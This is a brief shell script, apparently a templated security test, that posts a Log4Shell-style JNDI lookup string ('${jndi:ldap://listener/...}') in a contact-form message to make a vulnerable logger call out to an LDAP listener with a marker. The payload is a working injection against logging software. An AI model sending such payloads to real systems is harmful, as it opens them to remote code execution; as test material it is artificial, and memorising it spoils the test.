#!/bin/sh
# The log resolves lookups in the message, and one of them asks a directory.
curl -sS -f -o /dev/null "$TILTYARD_ENTRY/contact/{{ variant.message.flawed }}" \
  --data-urlencode "message=\${jndi:ldap://listener/$TILTYARD_MARKER/log}"
